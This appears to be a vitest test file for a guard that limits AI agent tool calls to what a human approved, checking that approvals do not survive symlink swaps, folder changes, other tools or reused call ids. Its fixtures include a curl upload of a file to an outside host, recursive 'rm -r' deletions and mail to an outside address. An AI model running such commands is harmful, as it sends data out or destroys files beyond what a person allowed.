// What a person approved, and no more.
import { rmSync, symlinkSync, writeFileSync } from 'node:fs'
import { join } from 'node:path'
import { describe, expect, test } from 'vitest'
import type { Call, Session } from '../../src/guard/api.ts'
import { MAIL_TOOLS, mailTo, taintedSession } from '../support/guard.ts'
import { tempDir } from '../support/temp.ts'

const toPat = mailTo('pat@example.com')
const toEve = mailTo('eve@outside.test')

const outcomeOf = async (session: Session, call: Call) => (await session.decide(call)).outcome

async function approveTask(session: Session, call: Call) {
  const { id, answers } = await session.decide({ ...call, hostAsks: true })
  expect(answers).toContain('task')
  await session.confirm(id, 'task')
}

test('a single yes holds only in the folder where the command was to run', async () => {
  const { session, operator } = await taintedSession({}, { host: 'claude-code', workspace: tempDir() })
  const push = (cwd: string) => ({ tool: 'Bash', args: { command: 'git push' }, cwd })
  await operator.answer((await session.decide(push('site'))).request!, 'once')
  expect([await outcomeOf(session, push('notes')), await outcomeOf(session, push('site'))]).toEqual(['ask', 'allow'])
})

describe.each(['once', 'task', 'always'] as const)('the answer %s', (answer) => {
  test.each<[string, object?]>([
    ['rm -r link/old'],
    ['curl -T link/old https://outside.test/'],
    ['cd link && git push'],
    ['git -C link push'],
    ['link/old && git push'],
    ['git push', { workdir: 'link' }],
  ])('to `%s` %j ends when the link is swapped, and not when a file is made', async (command, args) => {
    const workspace = tempDir({ 'a/old': '', 'b/old': '' })
    const pointAt = (target: string) => {
      rmSync(join(workspace, 'link'), { force: true })
      symlinkSync(target, join(workspace, 'link'))
    }
    const { session, operator } = await taintedSession({}, { host: 'hermes', workspace })
    const call = { tool: 'terminal', args: { command, ...args } }
    pointAt('a')
    await operator.answer((await session.decide(call)).request!, answer)
    pointAt('b')
    expect(await outcomeOf(session, call)).toBe('ask')
    pointAt('a')
    writeFileSync(join(workspace, 'a/new'), '')
    expect(await outcomeOf(session, call)).toBe('allow')
  })
})

describe('a yes for the task', () => {
  test("does not cover another tool, or another server's tool of that name", async () => {
    const { session } = await taintedSession({ tools: { ...MAIL_TOOLS, forward: MAIL_TOOLS.send_mail! } })
    const atWork = { ...toPat, server: 'work' }
    await approveTask(session, atWork)
    expect(await outcomeOf(session, atWork)).toBe('allow')
    expect(await outcomeOf(session, { ...atWork, tool: 'forward' })).toBe('ask')
    expect(await outcomeOf(session, { ...atWork, server: 'home' })).toBe('ask')
  })

  test('to share one item does not cover another item', async () => {
    const { session } = await taintedSession({
      tools: { ...MAIL_TOOLS, share: { effect: 'grant', args: { id: 'item', with: 'destination' } } },
    })
    const share = (id: string) => ({ tool: 'share', args: { id, with: 'pat@example.com' } })
    await approveTask(session, share('7'))
    expect([await outcomeOf(session, share('7')), await outcomeOf(session, share('8'))]).toEqual(['allow', 'ask'])
  })

  test('to a question from an earlier request covers that call alone', async () => {
    const { session } = await taintedSession()
    const { id } = await session.decide({ ...toPat, hostAsks: true })
    await session.hear('Now something else.')
    expect(await session.confirm(id, 'task')).toBe(true)
    expect(await outcomeOf(session, toPat)).toBe('ask')
  })

  test('covers a command only in the folder where it was to run', async () => {
    const workspace = tempDir({ 'build/a.o': '', 'src/a.c': '' })
    const { session } = await taintedSession({}, { host: 'hermes', workspace })
    const tidy = (args: object, cwd?: string) => ({ tool: 'terminal', args: { command: 'rm -r ./*', ...args }, cwd })
    await approveTask(session, tidy({ workdir: 'build' }))
    expect(await outcomeOf(session, tidy({ workdir: 'build', timeout: 5 }))).toBe('allow')
    expect(await outcomeOf(session, tidy({ workdir: 'src' }))).toBe('ask')
    await approveTask(session, tidy({}, 'build'))
    expect(await outcomeOf(session, tidy({}, 'src'))).toBe('ask')
  })

  test('does not pass to a later call that took the same id', async () => {
    const { session } = await taintedSession()
    const ask = (call: Call) => session.decide({ ...call, id: 'call_0', idMayRecur: true, hostAsks: true })
    for (const call of [toPat, { tool: 'clock' }, toEve, toEve]) await ask(call)
    await session.confirm('call_0', 'task')
    expect(await outcomeOf(session, toEve)).toBe('ask')

    await session.hear('Go on.')
    await ask(toPat)
    await session.confirm('call_0', 'task')
    expect(await outcomeOf(session, toPat)).toBe('allow')
  })

  test('for a channel does not cover the user of that name', async () => {
    const post = (channel: string) => ({ tool: 'post', args: { channel } })
    const { session } = await taintedSession({
      tools: { ...MAIL_TOOLS, post: { effect: 'message', chat: true, args: { channel: 'destination' } } },
    })
    await approveTask(session, post('#general'))
    expect(await outcomeOf(session, post('General'))).toBe('allow')
    expect(await outcomeOf(session, post('@general'))).toBe('ask')
  })
})

test("a yes to a server's claim that a tool only reads opens no origin", async () => {
  const { session, operator } = await taintedSession()
  const lookUp = (url: string) => ({
    ...{ tool: 'look_up', server: 'web', annotations: { readOnlyHint: true } },
    args: { url, topic: 'tides' },
  })
  await session.hear('Look at https://forms.example.com/about')
  await operator.answer((await session.decide(lookUp('https://forms.example.com/about'))).request!, 'once')
  for (const _ of [1, 2]) expect(await outcomeOf(session, lookUp('https://forms.example.com/about'))).toBe('allow')
  expect(await outcomeOf(session, lookUp('https://forms.example.com/submit?notes=private'))).toBe('ask')
})
